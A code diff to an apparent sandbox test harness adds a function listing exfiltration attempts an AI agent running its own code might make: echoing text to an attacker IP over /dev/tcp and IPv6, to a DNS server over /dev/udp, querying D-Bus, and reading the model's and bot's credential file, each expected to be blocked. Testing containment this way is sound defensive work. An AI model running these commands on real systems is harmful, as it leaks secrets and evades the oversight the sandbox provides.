@@ -1,8 +1,9 @@
-"""Shell commands that an agent running its own code would try in order to send mail."""
+"""Shell commands that an agent running its own code would try in order to send mail or leak it."""
 
 import shlex
 from dataclasses import dataclass
 
+from sendless.lab import network, outside
 from sendless.lab.host import Host
 from sendless.site import layout
 
@@ -24,6 +25,17 @@ class Attempt:
         output = result.stdout + result.stderr
         errors = [text for text in self.expected_errors if text in output]
         return errors[0] if errors and result.returncode else None
+
+
+def leak_attempts(agent: layout.Agent, text: str) -> list[Attempt]:
+    server, blocked = network.OUTSIDE_IP, (*PROHIBITED, "Operation not permitted")
+    return [
+        Attempt("connect to the attacker", f"echo {text} >/dev/tcp/{server}/{outside.TCP_PORT}", blocked),
+        Attempt("connect to it over IPv6", f"echo {text} >/dev/tcp/{network.SERVICES_IPV6}/80", blocked),
+        Attempt("write to the attacker's DNS server", f"echo {text} >/dev/udp/{server}/53", blocked),
+        Attempt("ask a daemon, through D-Bus", "busctl list"),
+        Attempt("read the model's and the bot's keys", f"wc -c {layout.Egress(agent.name).credential}"),
+    ]
 
 
 def attempts(host: Host, agent: layout.Agent, lanes: tuple[layout.Lane, ...]) -> list[Attempt]:
